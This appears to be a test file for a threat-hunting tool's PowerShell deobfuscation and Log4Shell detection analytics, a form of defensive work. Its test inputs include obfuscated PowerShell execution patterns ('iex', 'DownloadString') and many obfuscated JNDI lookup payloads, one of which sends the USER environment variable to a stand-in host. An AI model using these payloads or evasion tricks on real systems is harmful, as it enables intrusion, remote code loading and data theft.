import { deflateRawSync, gzipSync } from 'node:zlib';
import { describe, expect, test } from 'vitest';
import { applied, encodedCommand, openHunt, rowsOf } from './support.ts';

const base64 = (content) => Buffer.from(content).toString('base64');

describe('psd', () => {
  const reveal = async (command_line) =>
    (await applied('process', [{ command_line }], 'APPLY psd ON v')).column('x_psd_deobfuscated')[0];

  test.each([
    [`powershell -NoP -eNc ${encodedCommand('Get-Date')}`, 'powershell -NoP -Command Get-Date'],
    [`renamed.exe /ec "${encodedCommand('whoami')}"`, 'renamed.exe -Command whoami'],
    [`pwsh \u2013e ${encodedCommand(`pwsh -e ${encodedCommand('ls')}`)}`, 'pwsh -Command pwsh -Command ls'],
    ['cmd /c p^ow^ershell I`nv`oke-Item a', 'cmd /c powershell Invoke-Item a'],
    [`powershell -c "&('Get-'+'Pro' + 'cess')"`, 'powershell -c "Get-Process"'],
    [`powershell .("{1}{0}" -f 'ex','i') $x`, 'powershell iex $x'],
    [`powershell $w.('Down'+'loadString').Invoke($u)`, 'powershell $w.DownloadString.Invoke($u)'],
    ['iex ([char]108+[char]0x73)', "iex 'ls'"],
    ["iex ([char[]](108,115) -join '')", "iex 'ls'"],
    ['iex (-join ((108,115) | % {[char]$_}))', "iex 'ls'"],
    ["iex ('wXhoXami'.Replace('X',''))", "iex 'whoami'"],
    ["iex ('wxhoXami' -replace 'X','')", "iex 'whoami'"],
    ["iex ('imaohw'[-1..-6] -join '')", "iex 'whoami'"],
    [
      `iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('${base64("&('l'+'s')")}')))`,
      "iex 'ls'",
    ],
    ["iex ('a'+'b'+'c'.ToUpper())", "iex ('ab'+'c'.ToUpper())"],
  ])('reveals %s', async (given, expected) => {
    expect(await reveal(given)).toBe(expected);
  });

  test.each([gzipSync, deflateRawSync])('unpacks a compressed script', async (compress) => {
    const script = `New-Object IO.Compression.DeflateStream([IO.MemoryStream][Convert]::FromBase64String('${base64(compress('Get-Secret'))}'), 0)`;
    expect(await reveal(script)).toContain("'Get-Secret'");
  });

  test.each([
    'powershell -ExecutionPolicy Bypass -File C:\\a.ps1',
    'powershell -ep RemoteSigned Get-Item ("x") -Encoding utf8',
    `powershell Write-Host "$a" + 'b'`,
    `powershell Write-Host "'a'+'b'"`,
    "powershell $x -replace '^a','b'",
    `powershell "unclosed 'a'+'b'`,
    'grep -e abcdefgh notes.txt',
    `python3 -c "print('a'+'b')"`,
  ])('leaves alone %s', async (given) => {
    expect(await reveal(given)).toBeNull();
  });

  test('stops a script that multiplies itself', async () => {
    const revealed = await reveal(`iex 'aaaa'${".Replace('a','aaaaaaaaaaaaaaaa')".repeat(30)}`);
    expect(revealed.length).toBeLessThan(4_100_000);
    expect(revealed).toContain('.Replace(');
  });
});

describe('log4shell', () => {
  const EXPLOIT = '${jndi:ldap://203.0.113.5/a}';

  test.each([
    [`/?q=${EXPLOIT}`, EXPLOIT],
    ['/?q=${${lower:J}${upper:n}${::-d}${env:NONE:-i}:ldap://203.0.113.5/a}', EXPLOIT],
    ["/?q=${${date:'j'}nd${upper:%C4%B1}:ldap://203.0.113.5/a}", EXPLOIT],
    ['/?q=${${lower:${lower:${a:b:-JNDI}}}:ldap://203.0.113.5/a}', EXPLOIT],
    [`/?q=${encodeURIComponent(encodeURIComponent(EXPLOIT))}&bad=%zz`, EXPLOIT],
    [`/?q=\${base64:${base64(EXPLOIT)}}`, EXPLOIT],
    ['/?q=\\u0024\\u007bjndi:ldap://203.0.113.5/a}', EXPLOIT],
    ['/?q=${jndi:dns://${env:USER}.bad.example}', '${jndi:dns://${env:USER}.bad.example}'],
    ['/?q=${jndi:ldap://203.0', '${jndi:ldap://203.0'],
    ['/?q=${price}&r=${env:HOME:-none}', null],
    ['/docs/jndi:ldap', null],
    ['/?q={jndi:ldap://x}', null],
    ['/?q=${lower:jndi}:ldap', null],
  ])('finds in %s: %s', async (value, exploit) => {
    const { column } = await applied('url', [{ value }], 'APPLY docker://log4shell ON v');
    expect([column('exploit'), column('original')]).toEqual([[exploit], [exploit && value]]);
  });

  test('decodes payloads', async () => {
    const payloads = [`UA: ${EXPLOIT}`, 'UA: plain'].map((text) => ({ payload_bin: base64(text) }));
    const { column } = await applied(
      'artifact',
      payloads,
      'APPLY log4shell-deobfuscation-and-detection ON v',
    );
    expect(column('exploit')).toEqual([EXPLOIT, null]);
    expect(column('original')).toEqual([`UA: ${EXPLOIT}`, 'UA: plain']);
  });

  test('searches the whole line of a log', async () => {
    const line = (agent) =>
      `203.0.113.5 - - [06/Jan/2025:10:00:00 +0000] "GET / HTTP/1.1" 200 5 "-" "${agent}"\n`;
    const hunt = await openHunt({ 'access.log': line(EXPLOIT) + line('curl') });
    const code =
      "e = GET x-oca-event APPLY log4shell ON e a = GET x-oca-event FROM e WHERE exploit LIKE '%' DISP a ATTR exploit";
    expect(await rowsOf(hunt, code)).toEqual([[EXPLOIT]]);
  });
});
